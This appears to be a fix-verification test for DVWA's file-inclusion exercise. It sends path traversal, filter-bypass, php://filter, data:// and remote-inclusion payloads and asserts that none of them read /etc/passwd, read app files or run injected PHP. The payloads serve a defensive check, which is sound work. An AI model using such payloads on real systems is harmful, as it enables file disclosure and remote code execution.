// The page to show is a path that goes straight to `include`, past filters that other spellings avoid.
// Fixed when the lesson's own pages still open, and no other file, stream or URL does.
import "lib/dvwa" as dvwa;

const PAGE = "/vulnerabilities/fi/";

precondition {
    let browser = dvwa::sign_in("admin");
    let agent = nonce();
    let shown = "";
    for link in html::select(browser.get(`${PAGE}?page=include.php`), "a[href^='?']") {
        shown += browser.get(PAGE + link.attrs.href, #{ headers: #{ "User-Agent": agent } }).text;
    }
    assert_contains(shown, agent, "the linked pages are included: one of them names the browser");
}

exploit {
    let here = "";
    here.pad(2 * random_int(1, 40), "./");
    let up = "";
    up.pad(3 * random_int(12, 40), "../");
    let doubled = up;
    doubled.replace("../", "....//");
    let passwd = `etc/${here}passwd`;
    let flags = `hackable/${here}flags/fi.php`;
    let head = nonce();
    let tail = nonce();
    let code = `<?php echo '${head}' . '${tail}';`;
    let remote = callback::url(#{ body: code });
    let paths = [
        "/etc/passwd", `/${passwd}`, up + passwd, doubled + passwd, `file:///${passwd}`, `file1.php/${up}${passwd}`,
        `../../${flags}`, `....//....//${flags}`, `file${nonce()}/../../../${flags}`,
        `php://filter/convert.base64-encode/resource=${here}file1.php`,
        `data://text/plain;base64,${base64::encode(code)}`, remote, regex::replace(remote, "^http", "hTtP"),
    ];
    for path in paths {
        let page = browser.get(PAGE, #{ query: #{ page: path } });
        assert_missing(page, "root:x:0:0", "a system file is not included");
        assert_missing(page, "James Bond", "a file from elsewhere in the app is not included");
        assert_missing(page, "PD9waHA", "source code is not read through a stream filter");
        assert_missing(page, head + tail, "code from outside is not run");
    }
}
